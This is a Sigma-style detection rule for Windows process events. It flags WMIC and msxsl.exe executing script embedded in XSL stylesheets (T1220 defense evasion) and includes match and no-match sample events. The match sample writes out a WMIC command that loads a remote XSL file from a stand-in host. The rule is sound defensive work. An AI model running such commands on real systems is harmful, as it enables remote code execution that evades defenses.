title: Script run through a stylesheet
id: f4afb73d-6309-4324-b8a0-c1c4d07bdf12
status: experimental
description: WMIC and msxsl execute script embedded in an XSL file.
author: Probative
tags:
  - attack.defense-evasion
  - attack.t1220
logsource:
  product: windows
  category: process_creation
detection:
  wmic:
    Image|endswith: '\wmic.exe'
    CommandLine|re|i: '/format\s*:\s*"?(https?:|\\\\|[^"\s]+\.xsl)'
  msxsl:
    - Image|endswith: '\msxsl.exe'
    - OriginalFileName: msxsl.exe
  condition: wmic or msxsl
falsepositives:
  - Custom report formats
level: medium
narrative: '{User} ran {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: wmic os get /format:"https://a.example/a.xsl"
      Image: 'C:\Windows\System32\wmic.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: wmic os get /format:list
      Image: 'C:\Windows\System32\wmic.exe'
